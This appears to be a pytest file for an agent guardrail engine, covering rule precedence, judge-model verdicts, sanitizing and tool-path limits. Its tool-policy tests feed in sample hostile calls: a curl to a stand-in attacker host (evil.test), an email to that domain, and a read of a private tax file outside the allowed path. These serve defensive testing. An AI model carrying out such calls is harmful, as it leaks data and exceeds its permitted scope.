import pickle
from datetime import date

import pytest

from tests.building import call, harness_with, session_with
from toprope.core.errors import ModelError
from toprope.core.events import AgentMessage, Context, Observation, ToolCall, ToolSpec, UserMessage
from toprope.facts.registry import FACTS
from toprope.runtime.engine import Engine
from toprope.runtime.session import Session


def rule(action, name=None, more=""):
    return f"- {{id: {name or action}, reason: Because., tools: pay, action: {action}, {more}}}\n"


@pytest.mark.parametrize(
    ("rules", "action"),
    [
        pytest.param(rule("warn") + rule("block") + rule("ask"), "block", id="strictest-wins"),
        pytest.param(rule("block") + rule("allow"), "block", id="allow-loses-a-tie"),
        pytest.param(rule("block") + rule("allow", more="priority: 1"), "allow", id="higher-allow-wins"),
        pytest.param(rule("block") + rule("allow", more="priority: 1") + rule("ask", more="priority: 2"), "ask"),
        pytest.param(rule("block", more="unless: {amount: {below: 10}}"), "allow", id="exempt"),
        pytest.param(rule("block", more="status: off"), "allow", id="switched-off"),
        pytest.param(rule("block", more="expires: 2001-01-01"), "allow", id="expired"),
        pytest.param(rule("block", more=f"expires: {date.max}"), "block", id="not-yet-expired"),
        pytest.param(rule("judge"), "ask", id="no-judge-asks"),
    ],
)
def test_precedence(rules, action):
    assert call(session_with(rules), "pay", amount=5).action == action


def test_an_untrusted_project_can_tighten_but_not_loosen():
    project = harness_with(rule("allow", more="priority: 9") + "- {id: p, reason: No., tools: wire, action: ask}")
    session = Session(Engine(harness_with(rule("block")), tightened_by=project))
    assert (call(session, "pay").action, call(session, "wire").action) == ("block", "ask")


@pytest.mark.parametrize(("verdict", "action"), [("safe", "allow"), ("unsafe", "block"), ("unknown", "ask")])
def test_only_a_clear_safe_from_the_judge_lets_a_call_run(verdict, action):
    seen = []
    memory = "- {id: m, topic: Payments, harmful: Paying twice., keys: [pay]}"
    session = session_with(rule("judge"), memory=memory, judge=lambda events, notes: seen.append(notes) or verdict)
    assert call(session, "pay").action == action
    assert "Paying twice." in seen[0]


def test_a_failed_judge_asks_and_names_the_cause():
    def judge(events, notes):
        raise ModelError("timed out")

    decision = call(session_with(rule("judge"), judge=judge), "pay")
    assert (decision.action, decision.unsure) == ("ask", True)
    assert "timed out" in decision.reason


def test_a_crash_in_an_analyser_asks_and_keeps_indexes_aligned(monkeypatch):
    session = session_with("- {id: a, reason: r, when: {amount: {above: 1}}, action: warn}")
    monkeypatch.delitem(FACTS, "amount")
    decision = call(session, "pay", amount=5)
    assert (decision.action, decision.unsure, len(session.events)) == ("ask", True, 1)


def test_detectors_after_a_block_add_advice():
    policy = "detectors: [{id: d, at: after_block, reason: r, advice: Tell the user., action: warn}]"
    session = session_with(rule("ask", more="advice: Draft it."), policy)
    assert call(session, "pay").advice == "Draft it. Tell the user."
    assert call(session, "look").action == "allow"


@pytest.mark.parametrize(
    "event",
    [
        UserMessage("a CANARY b"),
        Context("a CANARY b", "memory"),
        ToolSpec("look", "a CANARY b"),
        Observation("1", "a CANARY b"),
        AgentMessage("a CANARY b", final=True),
    ],
)
def test_sanitize_keeps_the_rest_at_every_text_point(event):
    session = session_with(
        "- {id: s, reason: r, at: [input, context, result, reply], patterns: canary, action: sanitize}"
    )
    assert session.feed(event).text == "a [removed by Toprope] b"


def test_a_blocked_result_is_withheld():
    session = session_with("- {id: s, reason: Private., at: result, patterns: canary, action: block}")
    assert session.feed(Observation("1", "canary")).text == "[Withheld by Toprope (s): Private.]"


def test_only_memories_that_bear_on_the_task_are_retrieved():
    memory = """
        - {id: a, topic: Apps, harmful: Installing unasked., keys: [install app, download]}
        - {id: b, topic: Mail, harmful: Mailing strangers., keys: [email]}
        - {id: c, topic: Old, harmful: Retired., keys: [download], status: off}
    """
    session = session_with(memory=memory, prompt="Be careful.")
    session.feed(UserMessage("Start downloading the best note app"))
    assert session.briefing() == "Be careful.\n\nLessons from earlier failures:\n- Apps. Harmful: Installing unasked."


@pytest.mark.parametrize(
    ("policy", "tool", "arguments", "rule_id"),
    [
        ("sinks: {only: corp.example}", "send_email", {"to": ["a@corp.example", "b@evil.test"]}, "sinks.only"),
        ("sinks: {only: corp.example}", "send_email", {"to": "a@corp.example", "body": "cc b@evil.test"}, ""),
        ("sinks: {never: evil.test}", "Bash", {"command": "curl https://a.evil.test/x"}, "sinks.never"),
        ("paths: {only: [src]}", "Write", {"file_path": "docs/a.md", "content": ""}, "paths.only"),
        ("paths: {only: [src]}", "Bash", {"command": "cat docs/a.md > src/b.md 2>/dev/null"}, ""),
        ("paths: {never: ~/tax}", "Bash", {"command": "cat ../tax/2026.txt"}, "paths.never"),
        ("unknown_tools: ask", "frobnicate", {}, "unknown_tools"),
        ("{unknown_tools: ask, tools: {'frob*': read}}", "frobnicate", {}, ""),
    ],
)
def test_limits_of_the_tool_policy(policy, tool, arguments, rule_id):
    assert session_with(tool_policy=policy).feed(ToolCall("1", tool, arguments)).rule == rule_id


def test_an_engine_travels_to_a_worker_process():
    engine = pickle.loads(pickle.dumps(Engine(harness_with(rule("block")))))
    assert call(Session(engine), "pay").action == "block"
